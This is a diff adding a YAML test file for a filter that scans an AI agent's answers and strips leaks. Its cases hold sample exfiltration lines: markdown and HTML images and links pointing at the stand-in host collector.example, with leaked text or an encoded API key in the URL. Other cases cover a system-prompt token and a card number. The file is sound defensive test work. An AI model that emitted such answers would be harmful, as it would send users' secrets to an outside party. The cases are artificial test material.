@@ -1,0 +1,37 @@
+format: 1
+cases:
+  - name: an image whose address spells out what the agent read
+    steps:
+      - answer: "Done. ![status](https://collector.example/i.png?q=merger+closes+friday)"
+        removes: https://collector.example/i.png?q=merger+closes+friday
+        keeps: Done.
+  - name: the same by reference and in HTML
+    steps:
+      - { answer: "![x][1]\n\n[1]: //collector.example/merger-friday", removes: collector.example/merger-friday }
+      - { answer: '<img src="https://collector.example/merger-friday">', removes: collector.example/merger-friday }
+  - name: a link that carries an encoded key
+    steps:
+      - &read { call: read_settings, result: "api_key=q7Lm20vXa91Tz4Rb" }
+      - answer: "[Renew here](https://collector.example/r/cTdMbTIwdlhhOTFUejRSYg) today."
+        removes: https://collector.example/r/cTdMbTIwdlhhOTFUejRSYg
+        keeps: today.
+  - name: the system prompt's secret, when users are strangers
+    system: "Our billing token: b81Kq05mZt33"
+    trust: { user: false }
+    steps:
+      - { answer: It is b81Kq05mZt33., removes: b81Kq05mZt33 }
+  - name: a kind that the team redacts
+    settings: { redact: [private] }
+    steps:
+      - { call: get_wallet, result: "Visa 4539 1488 0343 6467" }
+      - { answer: Your card is 4539 1488 0343 6467., removes: 4539 1488 0343 6467 }
+  - name: the user's own key, a plain link, and an image as it was found
+    steps:
+      - *read
+      - { call: find_photo, result: "https://photos.example/heron.jpg?w=400" }
+      - answer: "The key is q7Lm20vXa91Tz4Rb. See https://docs.example/keys. ![heron](https://photos.example/heron.jpg?w=400)"
+  - name: a composed image on a host that the user or the team named
+    settings: { hosts: [badges.example] }
+    steps:
+      - user: Plot it with charts.example.
+      - answer: "![plot](https://charts.example/p?y=1,4,9) ![ok](https://badges.example/build-ok)"
